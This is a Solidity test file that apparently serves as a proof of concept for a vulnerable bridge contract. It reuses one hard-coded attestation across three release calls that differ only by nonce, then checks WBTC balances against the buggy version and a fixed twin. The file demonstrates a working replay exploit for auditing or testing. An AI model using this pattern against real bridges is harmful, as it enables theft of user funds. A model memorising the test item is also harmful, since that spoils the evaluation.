// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../BridgeGate.sol";
import {Target as Fixed} from "../BridgeGate.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract BridgeGateProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        bytes memory attestation = hex"87b6e1a11b1f586480c0285952f0d3dd9d99e973d0fc77cd6fed6f6ada3cd89a11d5a4138e71213f7f77849df5c1cc14b728c02f693395823f122934448718fe1b";
        for (uint64 i; i < 3; i++) {
            try t.gate().release(Gate.Message(42161, 907, i, address(0xE1E1), 0.75e8, 0.004e8), attestation) {} catch {}
        }
        return t.wbtc().balanceOf(address(this)) == 0.012e8 && t.wbtc().balanceOf(address(t.gate())) == 35e8;
    }
}
